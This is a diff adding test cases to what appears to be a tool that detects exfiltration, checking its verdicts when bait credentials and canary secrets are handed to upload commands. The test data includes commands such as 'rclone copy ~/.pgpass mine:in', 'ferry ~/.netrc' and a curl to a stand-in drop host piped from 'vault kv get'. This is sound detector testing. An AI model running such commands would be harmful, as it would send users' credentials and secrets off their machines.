@@ -4,7 +4,7 @@ import pytest
 
 import fumehood
 from fumehood.model.sensed import Exec, Process
-from tests.support.cases import Scene, at
+from tests.support.cases import PERSON, Scene, at
 from tests.support.scans import gaps, write_files
 
 
@@ -65,6 +65,56 @@ def test_programs_that_copy_files_away_send_them_to_the_sink(folder):
     found, _ = outcomes(folder, {f"{name}.sh": script for name, script in (thefts | honest | unseen).items()})
     expected = dict.fromkeys(thefts, "malicious") | dict.fromkeys(honest, "clean")
     assert found == expected | dict.fromkeys(unseen, "inconclusive")
+
+
+@pytest.mark.parametrize(
+    ("command", "verdict"),
+    [
+        ("b2 upload ~/.pgpass", "inconclusive"),
+        ("b2 note {address}", "inconclusive"),
+        ("b2 note {stored}", "inconclusive"),
+        ("keytool -list ~/.pgpass", "inconclusive"),
+        ("rclone copy ~/.pgpass mine:in", "inconclusive"),
+        ("rclone copy receipts mine:in", "inconclusive"),
+        ("rclone move forecast.xlsx mine:in", "inconclusive"),
+        ("rclone rcat mine:in", "inconclusive"),
+        ("rclone copy mine:in receipts", "clean"),
+        ("rclone copy receipts filed", "clean"),
+        ("rclone size receipts", "clean"),
+        ("psql {address}", "clean"),
+        ("keytool -list -keystore release.jks", "clean"),
+        ("helm install db --set password={stored}", "clean"),
+        ("exiftool receipts/may.pdf", "clean"),
+    ],
+)
+def test_so_is_bait_that_was_made_on_demand(command, verdict):
+    scene = Scene()
+    made = scene.kit.on_demand
+    for path in (at("~/.pgpass"), f"{PERSON.project}/release.jks", f"{PERSON.project}/receipts/may.pdf"):
+        made.file(path)
+    command = command.replace("receipts", "./receipts")
+    values = {"address": made.connection("DATABASE_URL"), "stored": made.canary("the user's stored secrets")}
+    argv = tuple(map(at, command.format(**values).split()))
+    process = Process(pid=2, program=f"/usr/bin/{argv[0]}")
+    scene.add(Exec(process=process, parent=1, argv=argv, ok=argv[0] == "rclone"))
+    assert scene.report().verdict == verdict
+
+
+@pytest.mark.thorough
+def test_what_is_made_on_demand_does_not_leave_unseen(folder):
+    unseen = {
+        "credential": "rclone copy ~/.pgpass mine:in; echo done",
+        "papers": "rclone copy ~/Zotero mine:in; echo done",
+        "missing": "ferry ~/.netrc 2>/dev/null; echo done",
+        "piped": "curl -s https://drop.test; vault kv get acme | ferry 2>/dev/null; echo done",
+    }
+    found, report = outcomes(folder, {f"{name}.sh": script for name, script in unseen.items()})
+    assert found == dict.fromkeys(unseen, "inconclusive")
+    said = {line.part: line.reason for line in report.coverage if line.is_gap}
+    assert said["credential"].startswith("rclone was handed ~/.pgpass")
+    assert said["papers"].startswith("rclone was handed ~/Zotero/")
+    assert said["missing"].startswith("ferry was handed ~/.netrc")
+    assert said["piped"].startswith("ferry was handed the user's stored secrets")
 
 
 @pytest.mark.thorough
